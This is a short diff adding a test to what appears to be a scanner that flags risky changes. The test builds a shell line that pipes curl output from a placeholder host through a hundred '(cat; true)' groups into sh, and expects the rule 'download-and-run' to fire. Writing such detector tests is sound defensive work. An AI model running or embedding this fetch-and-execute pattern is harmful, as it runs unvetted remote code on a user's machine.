@@ -272,3 +272,7 @@ test.each([
   const before = `${start}\n\n\n\n${end}\n`;
   expect(rulesHit({ changes: [change(path, before, before.replace(old, text))] })).toEqual([rule]);
 });
+
+test("a long pipeline of groups is followed to its end", () => {
+  expect(rulesHit(adding("a.sh", `curl ${HOST} | ${"(cat; true) | ".repeat(100)}sh`))).toEqual(["download-and-run"]);
+});
